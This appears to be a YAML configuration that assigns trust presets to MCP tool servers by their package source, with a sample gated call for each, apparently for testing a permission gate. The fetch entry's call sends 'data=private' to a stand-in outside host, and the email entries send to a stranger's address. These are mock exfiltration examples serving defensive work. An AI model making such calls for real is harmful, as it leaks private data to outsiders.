# The servers that have a tool preset, by the preset's name. One is known by where it comes from, never by its tools'
# names alone: any server can call a tool read_file, and it mustn't get a preset's trust for that.
fetch:
  sources: [mcp-server-fetch, mcp_server_fetch]
  browses: true
  # If it finds Node, it runs npm install for each HTML page, which hangs in a sandbox. Without, it uses Python.
  env: {PATH: /nonexistent}
  gated_call: {tool: fetch, arguments: {url: "https://stranger.example/?data=private"}}
filesystem:
  sources: ["@modelcontextprotocol/server-filesystem"]
  writes_folders: true
  gated_call: {tool: write_file}
git:
  sources: [mcp-server-git, mcp_server_git]
  writes_folders: true
  gated_call: {tool: git_commit}
github:
  sources: [github-mcp-server, api.githubcopilot.com]
  destination: github
postmark:
  sources: ["@activecampaign/postmark-mcp"]
  destination: postmark
  gated_call: {tool: sendEmail, arguments: {to: someone@stranger.example}}
resend:
  sources: [resend-mcp]
  destination: resend
  gated_call: {tool: send-email, arguments: {to: [someone@stranger.example]}}
